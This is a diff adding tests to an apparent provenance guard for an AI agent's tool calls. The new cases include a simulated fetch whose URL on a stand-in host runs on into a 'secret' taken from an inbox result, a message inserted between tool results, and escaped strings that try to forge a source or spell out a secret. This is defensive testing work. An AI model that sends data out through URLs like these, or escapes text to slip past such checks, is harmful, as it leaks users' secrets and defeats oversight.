@@ -66,6 +66,7 @@ describe("what the person typed", () => {
     ["Read news.example/(general)", "general"],
     ["Meet on May 13", "13"],
     ["Pay 1,200.50", "1,200.50"],
+    ["Pay ٣٠", "٣٠"],
     ["Anything", ""],
   ])("%j does not name %j", async (typed, text) => expect(await sourceIn(typed, text)).toBeUndefined());
 
@@ -87,6 +88,29 @@ describe("what the person typed", () => {
     ).toBeUndefined();
     expect(await sourceIn(INBOX, "x@other.example", { humanMessages: "untrusted" })).toBeUndefined();
   });
+});
+
+test("a message between two results of one reply was added at a pause, and is not the user's", async () => {
+  const calls = ["1", "2"].map((id) => ({ id, ...call("search", { query: "" }) }));
+  const [first, second] = calls.map(({ id }) => new ToolMessage({ tool_call_id: id, content: "" }));
+  const start = [new HumanMessage("Go"), new AIMessage({ content: "", tool_calls: calls }), first];
+  const added = new HumanMessage("Ask Bo");
+  expect(await sourceAfter([...start, added, second], "bo")).toBeUndefined();
+  expect(await sourceAfter([...start, second, added], "bo")).toBe("user");
+});
+
+test("by default, a fetch asks if its address runs on into the rest of a result", async () => {
+  const link = "https://other.example/?d=";
+  const asked = new AIMessage({ content: "", tool_calls: [{ id: "1", ...call("inbox") }] });
+  const content = JSON.stringify([{ body: link }, { body: "secret" }]);
+  const messages = [new HumanMessage("Go"), asked, new ToolMessage({ tool_call_id: "1", content })];
+  const { say, done } = chat({});
+  const urls = [link, `${link}"},{"body":"secret`];
+  const { pauses } = await say(
+    messages,
+    urls.map((url) => call("fetch", { url })),
+  );
+  expect([done, pauses.length]).toEqual([[link], 1]);
 });
 
 describe("what a result held", () => {
@@ -128,6 +152,30 @@ describe("what a result held", () => {
     expect(await sourceIn(after({ q: "other.example" }, link.replace("&", "&amp;")), link)).toBe("web");
     expect(await sourceIn(after({}, link), link.replace("aaaa", "aAAa"))).toBeUndefined();
     expect(await sourceIn(after({ q: link.slice(8) }, link), link)).toBeUndefined();
+  });
+
+  describe("however it was escaped", () => {
+    const after = (query, content) => [
+      { type: "function_call", call_id: "1", name: "web", arguments: JSON.stringify({ query }) },
+      { type: "function_call_output", call_id: "1", output: content },
+    ];
+
+    test.each([
+      [String.raw`{"url":"https://other.example/?a=1\u0026b=2"}`, "https://other.example/?a=1&b=2"],
+      [String.raw`{"from":"jos\u00e9@other.example"}`, "josé@other.example"],
+      [JSON.stringify({ body: String.raw`["https:\/\/other.example\/a"]` }), "https://other.example/a"],
+      ['<a href="https://other.example/?a=1&#38;b=2">', "https://other.example/?a=1&b=2"],
+      ["https://other.example/Café", "https://other.example/Caf%C3%A9"],
+    ])("%s is the source of %s, unless the model wrote it first", async (content, text) => {
+      expect(await sourceIn(after("", content), text)).toBe("web");
+      expect(await sourceIn(after(content, content), text)).toBeUndefined();
+    });
+
+    test("a model cannot make a source by escaping, or spell something out with it", async () => {
+      const link = "https://other.example/secret";
+      expect(await sourceIn(after(String.raw`"\u006fther.example/secret"`, link), link)).toBeUndefined();
+      expect(await sourceIn(after("", link), link.replace("secret", "s%65cret"))).toBeUndefined();
+    });
   });
 
   test("a tool named user cannot pass for the person", async () => {
